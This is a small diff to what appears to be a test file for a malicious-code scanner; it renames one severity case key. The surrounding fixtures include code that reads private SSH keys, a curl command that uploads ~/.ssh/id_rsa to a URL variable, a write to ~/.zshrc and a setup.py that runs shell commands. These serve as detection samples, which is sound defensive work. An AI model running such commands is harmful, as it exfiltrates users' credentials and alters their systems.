@@ -63,7 +63,7 @@ const CASES = {
     ['a.py', "import os\nopen(os.path.expanduser('~/.ssh/id_ed25519')).read()"],
     ['a.sh', `curl -F f=@$HOME/.ssh/id_rsa ${U}`],
   ],
-  'high startup-file': [['a.py', "with open(f'{home}/.zshrc', 'a') as f:\n    f.write('true')"]],
+  'high start-up-file': [['a.py', "with open(f'{home}/.zshrc', 'a') as f:\n    f.write('true')"]],
   'high install-hook': [['a.pth', 'import os']],
   'medium install-hook': [
     ['setup.py', "from setuptools import setup\nimport os\nos.system('true')\nsetup()"],
